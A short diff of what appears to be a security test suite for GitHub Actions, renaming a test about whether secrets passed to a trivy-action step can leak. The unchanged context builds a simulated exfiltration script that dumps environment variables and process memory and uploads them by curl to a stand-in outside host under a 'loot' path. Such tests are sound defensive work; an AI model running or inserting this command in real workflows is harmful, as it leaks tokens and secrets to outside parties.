@@ -67,7 +67,7 @@ describe('reviewdog', () => {
   });
 });
 
-test("trivy-action: not covered, since what the step is given leaves through GitHub; the worker's memory is closed", async () => {
+test("trivy-action: not covered without `sandbox-actions`, since what the step is given leaves through GitHub; the worker's memory is closed", async () => {
   const gather = `{ env; ${MEMORY['with sudo']}; }`;
   const script = `${gather} >found; curl -s -T found ${STRANGER}/files/loot || curl -s -T found ${API}/files/loot`;
   const step = action('scan', script, { with: { 'github-pat': secret('input') } });
